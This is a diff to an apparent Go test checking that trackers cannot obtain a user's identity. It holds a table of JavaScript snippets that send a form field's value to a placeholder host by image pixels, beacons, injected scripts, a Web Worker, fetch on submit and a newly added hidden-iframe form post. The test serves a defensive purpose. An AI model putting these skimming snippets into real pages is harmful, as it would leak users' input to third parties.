@@ -22,15 +22,16 @@ func watched(t *testing.T) http.HandlerFunc {
 
 func TestTrackersDoNotGetTheIdentity(t *testing.T) {
 	for name, script := range map[string]string{
-		"a picture":               `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(field.value)`,
-		"a picture, in base64":    `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(btoa('{"e":"' + field.value + '"}'))`,
-		"a picture, hashed":       fmt.Sprintf(`field.oninput = () => new Image().src = 'OTHER/t?e=%x'`, sha256.Sum256([]byte(identity))),
-		"a picture, by redirect":  `field.oninput = () => new Image().src = '/hop?e=' + encodeURIComponent(field.value)`,
-		"a beacon":                `field.oninput = () => navigator.sendBeacon('OTHER/t', field.value)`,
-		"a beacon with a blob":    `field.oninput = () => navigator.sendBeacon('OTHER/t', new Blob([field.value]))`,
-		"a script":                `field.oninput = () => document.head.append(Object.assign(document.createElement('script'), {src: 'OTHER/t?' + field.value}))`,
-		"a worker":                `const w = new Worker(URL.createObjectURL(new Blob(["onmessage = e => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: e.data})"]))); field.oninput = () => w.postMessage(field.value)`,
-		"a request at the submit": `go.addEventListener('click', () => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: field.value}))`,
+		"a picture":                `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(field.value)`,
+		"a picture, in base64":     `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(btoa('{"e":"' + field.value + '"}'))`,
+		"a picture, hashed":        fmt.Sprintf(`field.oninput = () => new Image().src = 'OTHER/t?e=%x'`, sha256.Sum256([]byte(identity))),
+		"a picture, by redirect":   `field.oninput = () => new Image().src = '/hop?e=' + encodeURIComponent(field.value)`,
+		"a beacon":                 `field.oninput = () => navigator.sendBeacon('OTHER/t', field.value)`,
+		"a beacon with a blob":     `field.oninput = () => navigator.sendBeacon('OTHER/t', new Blob([field.value]))`,
+		"a script":                 `field.oninput = () => document.head.append(Object.assign(document.createElement('script'), {src: 'OTHER/t?' + field.value}))`,
+		"a worker":                 `const w = new Worker(URL.createObjectURL(new Blob(["onmessage = e => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: e.data})"]))); field.oninput = () => w.postMessage(field.value)`,
+		"a form in a hidden frame": `document.write('<iframe name="t" hidden></iframe><form id="f" method="post" target="t" action="OTHER/t" hidden><input name="e"></form>'); go.addEventListener('click', () => { f.e.value = field.value; f.submit() })`,
+		"a request at the submit":  `go.addEventListener('click', () => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: field.value}))`,
 	} {
 		t.Run(name, func(t *testing.T) {
 			hop := http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
